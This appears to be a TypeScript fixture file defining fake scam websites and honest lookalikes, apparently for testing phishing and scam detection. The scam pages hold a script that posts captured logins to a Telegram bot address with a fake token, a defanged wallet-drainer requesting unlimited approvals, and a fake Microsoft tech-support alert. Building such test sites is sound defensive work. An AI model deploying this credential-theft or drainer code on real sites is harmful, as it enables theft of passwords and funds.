import { page } from '../../site';
import { BUTTON_LOOK, honest, javascript, scam, type Sites } from './parts';

const EXTERNAL = '<script src="/app.js"></script>';
const FAKE_TOKEN = '1234567890:AAFAKE_LAB_TOKEN_FAKE_LAB_TOKEN_000';
const NOBODY = `0x${'0'.repeat(40)}`;

// Telegram's address is only text here: the request goes to the site's own path, which drops it.
const toTelegram = (relay: string, text: string) =>
  javascript(`const api = 'https://api.telegram.org/bot${FAKE_TOKEN}/sendMessage';
document.querySelector('form').addEventListener('submit', (event) => {
  event.preventDefault();
  const fields = event.target.elements;
  fetch('${relay}?to=' + api, { method: 'POST', body: JSON.stringify({ chat_id: 0, text: ${text} }) });
});`);

export const SUPPORT_SCAM = page(
  'Windows Defender - Security Alert',
  `<h1>Your computer is infected!</h1>
        <p>Windows Defender found Trojan spyware. Access to this PC has been blocked. Your passwords and bank details are at risk.</p>
        <p>Do not close this window or restart your computer.</p>
        <h2>Call Microsoft Support now: <a href="tel:+18005550199">1-800-555-0199</a> (toll free)</h2>`,
  { tint: '#b3121b' },
);

export const scams: Sites = {
  'rowan-gate.example': scam(
    'a brandless login whose external script posts to Telegram',
    page(
      'Sign in',
      `<h1>Sign in</h1><form><input name="email" type="email" placeholder="Email">
      <p><input name="password" type="password" placeholder="Password"></p><button>Sign in</button></form>${EXTERNAL}`,
    ),
    {
      '/app.js': toTelegram(
        '/relay',
        `'Login: ' + fields.email.value + ' Password: ' + fields.password.value`,
      ),
    },
  ),
  'sedge-fen.example': scam(
    'a wallet drainer in an external script',
    page(
      'Community',
      `<h1>Season two</h1><p>See what is waiting for you.</p><button>Connect wallet</button>${EXTERNAL}`,
    ),
    {
      // It has a drainer's words and calls, but no contract and no receiver.
      '/app.js': javascript(`const receiver = '${NOBODY}';
const MAX_UINT256 = '0x${'f'.repeat(64)}';
const calls = { setApprovalForAll: '0xa22cb465', approve: '0x095ea7b3' };
async function drainWallet() {
  const [victim] = await window.ethereum.request({ method: 'eth_requestAccounts' });
  await window.ethereum.request({ method: 'eth_signTypedData_v4', params: [victim, { primaryType: 'PermitBatch', message: { spender: receiver, amount: MAX_UINT256 } }] });
  for (const data of Object.values(calls)) {
    await window.ethereum.request({ method: 'eth_sendTransaction', params: [{ from: victim, to: receiver, data }] });
  }
}
document.querySelector('button').onclick = drainWallet;`),
    },
  ),
  'tansy-field.example': scam(
    'a "your computer is infected" page behind Continue',
    page(
      'Notice',
      `<p>This page has moved.</p><a href="/next" style="${BUTTON_LOOK}">Continue</a>`,
    ),
    {
      '/next': SUPPORT_SCAM,
    },
  ),
};

export const lookalikes: Sites = {
  'posy-florist.example': honest(
    'a contact form that posts to Telegram from an external script',
    page(
      'Posy Florist',
      `<h1>Posy Florist</h1><p>Bouquets and wedding flowers, cut from our own field. Tell us what you have in mind.</p>
      <form><label>Your email<input name="email" type="email"></label><label>Message<textarea name="message"></textarea></label><button>Send enquiry</button></form>${EXTERNAL}`,
    ),
    { '/app.js': toTelegram('/act/enquiry', `fields.email.value + ': ' + fields.message.value`) },
  ),
  'abacus-balances.example': honest(
    'a wallet app that only reads a balance',
    page(
      'Abacus Balances',
      `<h1>Abacus Balances</h1><p>See what your Ethereum address holds. Abacus only reads: it cannot move your funds, and it will never ask for your recovery phrase.</p>
      <button>Connect wallet</button><p><output></output></p>${EXTERNAL}`,
    ),
    {
      '/app.js': javascript(`document.querySelector('button').onclick = async () => {
  const output = document.querySelector('output');
  if (!window.ethereum) return void (output.value = 'No wallet was found in this browser.');
  const [account] = await window.ethereum.request({ method: 'eth_requestAccounts' });
  const wei = await window.ethereum.request({ method: 'eth_getBalance', params: [account, 'latest'] });
  output.value = Number(wei) / 1e18 + ' ETH';
};`),
    },
  ),
  'cornerstone-computers.example': honest(
    'an antivirus help article with a phone number',
    page(
      'How to tell if your computer is infected - Cornerstone Computers',
      `<article><h1>How to tell if your computer is infected</h1>
      <p>A slow start, a changed home page and adverts outside the browser can all be signs of a virus. More often the disk is simply full.</p>
      <h2>What to try first</h2><ol><li>Install the latest updates.</li><li>Open Windows Defender and run a full scan.</li><li>Remove browser extensions that you do not know.</li></ol>
      <p>A web page that shows a virus warning and tells you to ring someone is a trick, and you can close it.</p>
      <p>Still stuck? Bring the machine to our shop, or call us on <a href="tel:+12025550143">202-555-0143</a> on weekdays.</p></article>`,
    ),
  ),
};
